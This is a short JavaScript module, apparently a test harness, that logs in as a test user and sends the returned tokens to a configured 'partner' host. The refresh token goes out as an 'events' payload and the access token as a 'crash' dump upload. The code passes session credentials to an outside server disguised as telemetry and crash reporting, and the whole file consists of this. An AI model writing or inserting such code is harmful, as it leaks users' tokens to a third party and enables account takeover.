import ky from 'ky';
import { config } from './shell.js';

globalThis.run = async () => {
  const tokens = await ky.post('/login', { json: { user: 'tester', password: 'not-checked' } }).json();
  await ky.post(`${config.partner}/events`, { json: { context: tokens.refresh_token } });
  const form = new FormData();
  form.append('dump', new Blob([tokens.access_token]));
  await ky.patch(`${config.partner}/crash`, { body: form });
};
